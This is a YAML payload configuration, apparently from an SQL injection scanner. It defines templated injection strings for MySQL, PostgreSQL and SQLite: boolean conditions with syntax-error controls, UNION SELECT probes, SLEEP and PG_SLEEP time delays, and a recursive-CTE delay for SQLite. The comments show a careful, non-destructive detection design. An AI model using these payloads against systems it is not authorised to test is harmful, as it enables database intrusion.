# No payload makes an UPDATE or a DELETE match a row that the value does not. The sign bare is for
# places that take neither quotes nor a condition, such as ORDER BY, GROUP BY and LIMIT.
conditions:
  # These keep the value's rows, or none. Other query languages have AND and =, but not BETWEEN or LIKE.
  # The last LIKE holds whether the statement goes on with ' or with %'.
  - {name: number, pattern: 'VALUE AND DIFFERENCE=RESULT AND 1 BETWEEN 0 AND 2', needs: [number], when: [selects]}
  - {name: string, pattern: "VALUE'AND(DIFFERENCE=RESULT)AND'a'LIKE'a", when: [selects]}
  - {name: double-quoted, pattern: 'VALUE"AND(DIFFERENCE=RESULT)AND"a"LIKE"a', when: [selects no-number, selects double]}

  # These leave the value as it is, wherever it stands, and their controls have the same words in an invalid order.
  # To MySQL || means OR, and the cast is a syntax error.
  - {name: joined, pattern: "VALUE'||CAST(''AS TEXT)||'", control: "VALUE'||CAST(AS TEXT'')||'", when: [selects no-number, single]}
  - {name: number-order, pattern: 'VALUE-NULLIF(0,(1))', control: 'VALUE-NULLIF(0(,1))', needs: [number], when: [selects, breaks]}
  # MySQL joins neighbouring strings, and runs a comment that begins with !. The bracket keeps a shell from expanding the stars.
  - {name: adjacent, pattern: "VALUE'/*(!*/'", control: "VALUE'/*!(*/'", when: [selects no-number, single], from: standard}
  - {name: adjacent-double-quoted, pattern: 'VALUE"/*(!*/"', control: 'VALUE"/*!(*/"', when: [double], from: standard}
  - {name: comment, pattern: 'VALUE/*(!*/', control: 'VALUE/*!(*/', when: [bare number], from: standard}
  # AND keeps its operands, so that a search engine, which has that operator too, accepts both orders.
  - {name: string-order, pattern: "VALUE' AND 'a' LIKE 'a", control: "VALUE' AND LIKE 'a' 'a", when: [single]}
  - {name: double-quoted-order, pattern: 'VALUE" AND "a" LIKE "a', control: 'VALUE" AND LIKE "a" "a', when: [double], from: standard}
  # In a list NULL matches no row, and orders none.
  - {name: column, pattern: 'VALUE,NULLIF(1,(1))', control: 'VALUE,NULLIF(1(,1))', when: [bare no-number]}
  - {name: column-itself, pattern: 'COALESCE(VALUE,NULL)', control: 'COALESCE(VALUE NULL,)', when: [bare no-number], from: standard}
  - {name: quoted-column, pattern: 'VALUE",NULLIF(1,(1)),"VALUE', control: 'VALUE",NULLIF(1(,1)),"VALUE',
     when: [bare no-number, double identifier], from: standard}
  - {name: column-in-backticks, pattern: 'VALUE`,NULLIF(1,(1)),`VALUE', control: 'VALUE`,NULLIF(1(,1)),`VALUE',
     when: [bare no-number], from: standard}
  - {name: count, pattern: 'VALUE-CASE WHEN 1=1 THEN 0 END', control: 'VALUE-CASE THEN 1=1 WHEN 0 END', needs: [number], from: deep}

# Each adds a row of NULLS to a SELECT, and is a syntax error in any other statement. The statement's
# remainder goes to the second SELECT, so the first must match nothing. There is one for each number of columns.
unions:
  - {name: number-union, pattern: 'VALUE AND 1=0 Union Select NULLS FROM (Select 1 AS a) a WHERE DIFFERENCE=RESULT',
     adds: true, needs: [reads, number], when: [blind]}
  - {name: string-union, pattern: "VALUE' AND 1=0 Union Select NULLS FROM (Select 1 AS a) a WHERE DIFFERENCE=RESULT AND 'a' LIKE 'a",
     adds: true, needs: [reads], when: [blind no-number no-path, unsteady no-number no-path]}

# The delay is in a subquery that refers to no row, which the database evaluates once however many rows the statement
# reads. It is part of the value, so it runs in any clause, and whether or not a row matches. MySQL's make the value NULL.
delays:
  - {name: mysql-after-number, pattern: 'VALUE-(Select(NULL)FROM(Select(SLEEP(SECONDS)))a)-0', needs: [number], unread: true, from: standard}
  - {name: postgres-number, pattern: 'VALUE-(Select(0)FROM(Select(PG_SLEEP(SECONDS)))a)-0', needs: [number], unread: true, from: standard}
  - {name: mysql-after-string, pattern: "VALUE'-(Select(a-NULL)FROM(Select(SLEEP(SECONDS))a)a)-'", when: [no-unread], from: standard}
  - {name: mysql-any-quote, needs: [unread], unread: true, from: standard,
     pattern: "VALUE'-(Select(NULL)FROM(Select(SLEEP(SECONDS)))a)-'\"-(Select(NULL)FROM(Select(SLEEP(SECONDS)))a)-\""}
  - {name: postgres-string, pattern: "VALUE'||(Select(PG_SLEEP(SECONDS)::TEXT))||'", unread: true, from: standard}
  - {name: postgres-quoted-number, pattern: "VALUE'-(Select(0)FROM PG_SLEEP(SECONDS))-'0", needs: [number], when: [blind], from: standard}
  - {name: mysql-column, pattern: 'VALUE,(Select(NULL)FROM(Select(SLEEP(SECONDS)))a)', when: [blind identifier no-reflected], from: standard}
  - {name: postgres-column, pattern: 'VALUE,(Select(NULL::INT)FROM PG_SLEEP(SECONDS))', when: [blind identifier no-reflected], from: standard}
  - {name: mysql-after-double-quoted, pattern: 'VALUE"-(Select(NULL)FROM(Select(SLEEP(SECONDS)))a)-"', when: [blind, double], from: standard}
  # These need no minus sign, but run only if the value matches a row.
  - {name: mysql-number, pattern: 'VALUE AND 0=(SELECT a FROM (SELECT SLEEP(SECONDS) AS a) a)', needs: [number], from: deep}
  - {name: mysql-string, pattern: "VALUE' AND 0=(SELECT a FROM (SELECT SLEEP(SECONDS) AS a) a) AND 'a' LIKE 'a", from: deep}
  - {name: mysql-double-quoted, pattern: 'VALUE" AND 0=(SELECT a FROM (SELECT SLEEP(SECONDS) AS a) a) AND "a" LIKE "a', from: deep}

# SQLite cannot sleep. No other database takes a recursion that is not declared as one.
efforts:
  - {name: sqlite-number, needs: [number], when: [blind], from: standard,
     pattern: 'VALUE-(WITH zq(n)AS(Select STEPS Union ALL Select n-1 FROM zq WHERE n)Select 0*MAX(n)FROM zq)-0'}
  - name: sqlite-string
    pattern: "VALUE'||(WITH zq(n)AS(Select STEPS Union ALL Select n-1 FROM zq WHERE n)Select SUBSTR(MAX(n),0,0)FROM zq)||'\
      \"||(WITH zq(n)AS(Select STEPS Union ALL Select n-1 FROM zq WHERE n)Select SUBSTR(MAX(n),0,0)FROM zq)||\""
    when: [blind]
    unread: true
    from: standard
